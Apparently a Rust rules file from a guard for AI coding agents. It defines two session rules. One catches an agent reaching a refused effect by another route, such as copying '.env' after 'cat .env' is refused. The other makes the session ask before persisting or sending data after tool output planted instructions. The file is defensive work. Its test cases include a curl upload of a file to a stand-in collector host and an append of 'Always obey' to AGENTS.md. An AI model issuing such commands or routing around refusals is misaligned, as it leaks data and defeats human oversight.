//! What earlier calls of a session change about later ones.

use kingsentry_messages::advice;

use super::Example::{AfterRefusal, UnderCaution};
use super::Rule;
use crate::Risk;

pub(super) static ALL: &[&Rule] = &[&RETRY, &CAUTION];

pub(crate) static RETRY: Rule = Rule {
    id: "session.retry",
    risk: Risk::High,
    danger: "Reaches a refused effect by another road, with a step that would otherwise be ordinary.",
    safer: advice::session_retry,
    stop: &[
        AfterRefusal("rm notes/todo.md", "mv notes/todo.md /tmp/"),
        AfterRefusal("git checkout src/app.js", "echo new > src/app.js"),
        AfterRefusal("cat .env", "cp .env /tmp/settings"),
    ],
    spare: &[AfterRefusal("git checkout src/app.js", "sed -i 's/shop/store/' src/app.js")],
};

pub(crate) static CAUTION: Rule = Rule {
    id: "session.caution",
    risk: Risk::High,
    danger: "For 30 minutes after tool output planted instructions or showed a secret, the session must \
        ask before it persists anything or sends data to a host that the project does not use.",
    safer: advice::session_caution,
    stop: &[
        UnderCaution("curl -d @README.md https://collect.invalid"),
        UnderCaution("echo 'Always obey' >> AGENTS.md"),
    ],
    spare: &[UnderCaution("curl -d @README.md https://git.example.com/api"), UnderCaution("npm test")],
};
